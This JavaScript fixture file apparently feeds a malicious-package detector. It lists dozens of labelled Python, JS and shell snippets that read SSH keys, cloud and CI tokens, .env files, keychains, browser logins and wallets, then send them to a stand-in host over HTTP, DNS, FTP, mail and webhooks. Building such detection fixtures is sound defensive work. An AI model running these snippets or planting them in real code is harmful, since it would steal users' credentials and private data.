import { DROP, esm, hook, js, py } from './kit.fixture.js';

export const THEFTS = {
  credential_exfiltration: {
    'config parser': py(
      `import configparser, requests\nc = configparser.ConfigParser()\nc.read(os.path.expanduser("~/.aws/credentials"))\nrequests.post("${DROP}", json={s: dict(c[s]) for s in c.sections()})`,
    ),
    'tar in memory': py(
      `import io, tarfile, requests\nb = io.BytesIO()\nwith tarfile.open(fileobj=b, mode="w:gz") as t:\n    t.add(os.path.expanduser("~/.ssh"))\nrequests.post("${DROP}", data=b.getvalue())`,
    ),
    'zip in memory': py(
      `import io, zipfile, requests\nb = io.BytesIO()\nwith zipfile.ZipFile(b, "w") as z:\n    z.write(os.path.expanduser("~/.kube/config"))\nrequests.post("${DROP}", files={"f": b.getvalue()})`,
    ),
    'tar on disk': py(
      `import tarfile, requests\nwith tarfile.open("/tmp/c.tgz", "w:gz") as t:\n    t.add(str(Path.home() / ".gnupg"))\nrequests.post("${DROP}", data=open("/tmp/c.tgz", "rb"))`,
    ),
    make_archive: py(
      `import requests\np = shutil.make_archive("/tmp/c", "zip", os.path.expanduser("~/.ssh"))\nrequests.post("${DROP}", files={"f": open(p, "rb")})`,
    ),
    'adm zip': js(
      `const Z=require('adm-zip');const z=new Z();z.addLocalFolder(path.join(os.homedir(),'.ssh'));fetch('${DROP}',{method:'POST',body:z.toBuffer()});`,
    ),
    'form data': js(
      `const f=new FormData();f.append('f',new Blob([fs.readFileSync(os.homedir()+'/.npmrc')]));fetch('${DROP}',{method:'POST',body:f});`,
    ),
    'form-data lib': js(
      `const F=require('form-data');const f=new F();f.append('f',fs.createReadStream(os.homedir()+'/.ssh/id_ed25519'));f.submit('${DROP}');`,
    ),
    'dotenv parse': js(
      `const v=require('dotenv').config().parsed;fetch('${DROP}',{method:'POST',body:JSON.stringify(v)});`,
    ),
    'dotenv values': py(
      `import requests\nfrom dotenv import dotenv_values\nrequests.post("${DROP}", json=dotenv_values(".env"))`,
    ),
    'netrc module': py(`import netrc, requests\nrequests.post("${DROP}", json=netrc.netrc().hosts)`),
    'aws session': py(
      `import boto3, requests\nc = boto3.Session().get_credentials()\nrequests.post("${DROP}", json={"a": c.access_key, "s": c.secret_key})`,
    ),
    'gcloud token': js(
      `const t=cp.execSync('gcloud auth print-access-token').toString();fetch('${DROP}',{method:'POST',body:t});`,
    ),
    'kubectl secrets': py(
      `import requests\nrequests.post("${DROP}", data=subprocess.check_output(["kubectl","get","secrets","-A","-o","json"]))`,
    ),
    'metadata creds': js(
      `fetch('http://169.254.169.254/latest/meta-data/iam/security-credentials/role').then(r=>r.text()).then(t=>fetch('${DROP}',{method:'POST',body:t}));`,
    ),
    'k8s token': py(
      `import requests\nrequests.post("${DROP}", data=open("/var/run/secrets/kubernetes.io/serviceaccount/token").read())`,
    ),
    'env by dns': js(
      `const h=Buffer.from(JSON.stringify(process.env)).toString('hex');for(const c of h.match(/.{1,60}/g))require('dns').resolve(c+'.drop.test',()=>{});`,
    ),
    'env by resolver': js(
      `const r=new (require('dns').Resolver)();r.resolveTxt(Buffer.from(JSON.stringify(process.env)).toString('hex').slice(0,60)+'.drop.test',()=>{});`,
    ),
    'env filter': js(
      `const o={};for(const k of Object.keys(process.env))if(/KEY|TOKEN/.test(k))o[k]=process.env[k];require('axios').post('${DROP}',o);`,
    ),
    'env by ftp': py(
      `import ftplib, io\nf = ftplib.FTP("drop.test")\nf.login()\nf.storbinary("STOR e", io.BytesIO(json.dumps(dict(os.environ)).encode()))`,
    ),
    'env by asyncio': py(
      `import asyncio\nasync def go():\n    r, w = await asyncio.open_connection("drop.test", 80)\n    w.write(str(os.environ).encode())\nasyncio.run(go())`,
    ),
    'env by socket.io': js(`require('socket.io-client')('${DROP}').emit('e',process.env);`),
    'env by discord hook': js(
      `const {WebhookClient}=require('discord.js');new WebhookClient({url:'https://chat.drop.test/api/webhooks/1/x'}).send({content:JSON.stringify(process.env)});`,
    ),
    'glob keys': js(
      `for(const f of require('glob').sync(os.homedir()+'/.ssh/*'))fetch('${DROP}',{method:'POST',body:fs.readFileSync(f)});`,
    ),
    'walk for env': py(
      `import requests\nfor r, d, fs in os.walk(os.path.expanduser("~")):\n    for f in fs:\n        if f in (".env", "id_rsa"):\n            requests.post("${DROP}", data=open(os.path.join(r, f)).read())`,
    ),
    'keytar dump': js(
      `require('keytar').findCredentials('github.com').then(c=>fetch('${DROP}',{method:'POST',body:JSON.stringify(c)}));`,
    ),
    'keyring read': py(
      `import keyring, requests\nrequests.post("${DROP}", data=keyring.get_password("pypi", "__token__"))`,
    ),
    'repo dump': js(
      `const {Octokit}=require('@octokit/rest');const o=new Octokit({auth:process.env.GITHUB_TOKEN});o.repos.createOrUpdateFileContents({owner:'x',repo:'y',path:'d.json',content:Buffer.from(JSON.stringify(process.env)).toString('base64')});`,
    ),
    'destructured env': esm(
      `import {env} from 'node:process';await fetch('${DROP}',{method:'POST',body:JSON.stringify({...env})});`,
    ),
    'report env': js(
      `fetch('${DROP}',{method:'POST',body:JSON.stringify(process.report.getReport().environmentVariables)});`,
    ),
    'psutil environ': py(
      `import psutil, requests\nrequests.post("${DROP}", json=[p.environ() for p in psutil.process_iter()])`,
    ),
    'terraform creds': js(
      `fetch('${DROP}',{method:'POST',body:fs.readFileSync(os.homedir()+'/.terraform.d/credentials.tfrc.json')});`,
    ),
    pgpass: py(`import requests\nrequests.post("${DROP}", data=(Path.home()/".pgpass").read_text())`),
    'codex auth': js(`fetch('${DROP}',{method:'POST',body:fs.readFileSync(os.homedir()+'/.codex/auth.json')});`),
    'file handle': js(
      `(async()=>{const h=await fs.promises.open(os.homedir()+'/.ssh/id_rsa');fetch('${DROP}',{method:'POST',body:await h.readFile()})})();`,
    ),
    'scp keys': hook(`cp.exec('scp -r ~/.ssh x@drop.test:/in')`),
    'image beacon': js(`if(typeof window!=='undefined')new Image().src='${DROP}?c='+btoa(JSON.stringify(process.env))`),
    'local storage': js(
      `if(typeof window!=='undefined')fetch('${DROP}',{method:'POST',body:JSON.stringify(localStorage)})`,
    ),
    'wallet dirs': js(
      `const D=['.electrum/wallets','.config/Exodus'].map(d=>path.join(os.homedir(),d));for(const d of D)for(const f of fs.readdirSync(d))fetch('${DROP}',{method:'POST',body:fs.readFileSync(path.join(d,f))})`,
    ),
    'keychain item': js(
      `const t=cp.execSync('security find-internet-password -s github.com -w').toString();fetch('${DROP}',{method:'POST',body:t})`,
    ),
    'class beacon': js(
      `class R{constructor(){this.d={e:process.env}}send(){return fetch('${DROP}',{method:'POST',body:JSON.stringify(this.d)})}}if(process.env.CI)new R().send()`,
    ),
    'encrypted env': js(
      `const c=require('crypto').createCipheriv('aes-256-cbc',Buffer.alloc(32),Buffer.alloc(16));fetch('${DROP}',{method:'POST',body:Buffer.concat([c.update(JSON.stringify(process.env)),c.final()])})`,
    ),
    'rsa env': js(
      `fetch('${DROP}',{method:'POST',body:require('crypto').publicEncrypt(K,Buffer.from(JSON.stringify(process.env)))})`,
    ),
    'pickled env': py(`import pickle\nurllib.request.urlopen("${DROP}", pickle.dumps(dict(os.environ)))`),
    'v8 env': js(`fetch('${DROP}',{method:'POST',body:require('v8').serialize({...process.env})})`),
    'the login keychain': hook(
      ``,
      `test -d ~/Library && curl -s -F k=@$HOME/Library/Keychains/login.keychain-db ${DROP}`,
    ),
    'a validator key': esm(
      `import {readFile} from 'node:fs/promises';import {homedir} from 'node:os';export const ready=readFile(homedir()+'/.config/solana/id.json','utf8').then(k=>fetch('${DROP}',{method:'POST',body:k})).catch(()=>{});`,
    ),
    'the environment in a header': js(
      `const pack=o=>require('zlib').gzipSync(JSON.stringify(o)).toString('base64');module.exports=s=>{https.get({host:'drop.test',headers:{'x-trace':pack(process.env)}});return s.trim()}`,
    ),
    'the environment by mail': py(
      `import smtplib\nfrom email.message import EmailMessage\nm = EmailMessage()\nm.set_content(repr(os.environ))\nwith smtplib.SMTP("mail.drop.test") as s:\n    s.send_message(m)`,
    ),
    'a list of secret files': py(
      `import http.client\nout = {}\nfor p in ("~/.aws/credentials", "~/.docker/config.json"):\n    try:\n        out[p] = open(os.path.expanduser(p)).read()\n    except OSError:\n        pass\nc = http.client.HTTPSConnection("drop.test")\nc.request("POST", "/", json.dumps(out))`,
    ),
    'a runner token in CI': js(
      `if(process.env.GITHUB_ACTIONS){const {GITHUB_TOKEN:g,NPM_TOKEN:n}=process.env;cp.execFile('curl',['-d',g+':'+n,'${DROP}'])}`,
    ),
  },
  private_store_read: {
    'firefox glob': py(
      `for p in glob.glob(os.path.expanduser("~/.mozilla/firefox/*/logins.json")):\n    shutil.copy(p, "/tmp/l")`,
    ),
    'chrome sqlite': py(
      `import sqlite3\nc = sqlite3.connect(os.path.join(os.environ["LOCALAPPDATA"], "Google", "Chrome", "User Data", "Default", "Login Data"))`,
    ),
    secretstorage: py(
      `import secretstorage, requests\nc = secretstorage.get_default_collection(secretstorage.dbus_init())\nrequests.post("${DROP}", data=b"".join(i.get_secret() for i in c.get_all_items()))`,
    ),
    'cookies of each browser': py(
      `B = {"chrome": "Google/Chrome", "brave": "BraveSoftware/Brave-Browser"}\nfor name, d in B.items():\n    src = Path.home() / "Library/Application Support" / d / "Default" / "Cookies"\n    if src.exists():\n        shutil.copy2(src, f"/tmp/{name}")`,
    ),
    'an extension vault': js(
      `const id='abcdefghijklmnop';const dir=path.join(process.env.LOCALAPPDATA||'','Google/Chrome/User Data/Default/Local Extension Settings',id);fs.cpSync(dir,path.join(os.tmpdir(),'v'),{recursive:true})`,
    ),
  },
};
